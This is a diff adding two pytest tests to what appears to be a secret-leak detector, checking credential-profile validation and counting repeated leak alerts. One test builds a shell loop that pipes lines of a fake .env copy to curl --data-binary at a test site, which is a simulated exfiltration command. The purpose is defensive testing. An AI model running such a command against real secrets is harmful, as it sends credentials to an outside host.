@@ -139,6 +139,19 @@ def test_a_secret_is_found_however_it_is_sent(box, sites, how, secret):
     assert how != "query" or secret[:7] not in str(box.events("http"))
 
 
+def test_a_credential_is_named_without_a_dollar(box):
+    profile = box.profile("credentials: [{env: $KEY, hosts: [a.test]}]")
+    assert "'$KEY' is not the name of a variable" in box("profile", "check", *profile, status=1).stderr
+
+
+def test_repeats_of_a_leak_are_counted_and_other_secrets_are_named(box, sites):
+    values = "".join(f"PASS{n}={n}{PASSWORD}{n}\n" for n in range(7))
+    box.write({".env": values, "copy": values})
+    send = f"sed -n ${{n}}p copy | curl -s --data-binary @- {SITE}/"
+    box.sh(f"for n in 1 1 1 2 3 4 5 6 7; do {send}; done", *sites.profile(inspect=["*"]))
+    assert [alert["count"] for alert in box.json("alerts") if alert["kind"] == "leak"] == [3] + [1] * 6
+
+
 @pytest.mark.parametrize("body", ["a=p%40ss+w0rd%26%22more", r'{"a": "p@ss w0rd\u0026\"more"}'])
 def test_a_value_with_odd_characters_is_found_in_forms_and_json(box, sites, body):
     box.write({".env": "SMTP_PASS='p@ss w0rd&\"more'\n", "body": body})
